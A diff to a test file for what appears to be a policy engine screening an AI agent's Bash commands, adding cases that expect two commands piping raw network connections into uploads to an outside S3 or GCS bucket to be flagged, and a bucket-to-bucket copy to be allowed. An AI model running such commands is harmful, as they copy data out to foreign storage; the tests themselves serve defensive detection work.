@@ -85,3 +85,15 @@ def test_at_most_one_in_a_thousand_ordinary_commands_is_stopped(engine, name):
     calls = (Call(tool="Bash", input={"command": line}, cwd="/home/dev/project", home="/home/dev") for line in lines)
     stopped = [call.input["command"] for call in calls if engine.judge(call, Policy()).rules]
     assert len(stopped) <= len(lines) // 1000, stopped
+
+
+@pytest.mark.parametrize(
+    ("line", "level"),
+    [
+        ("openssl s_client -connect db.example.org:443 | aws s3 cp - s3://other/x", "ask"),
+        ("gsutil cp - gs://other/x < /dev/tcp/db.example.org/80", "ask"),
+        ("aws s3 cp s3://bucket/a s3://bucket/b", "allow"),
+    ],
+)
+def test_copying_a_raw_connection_away_is_an_upload_and_a_copy_between_buckets_is_not(judge, line, level):
+    assert judge(line).level == level
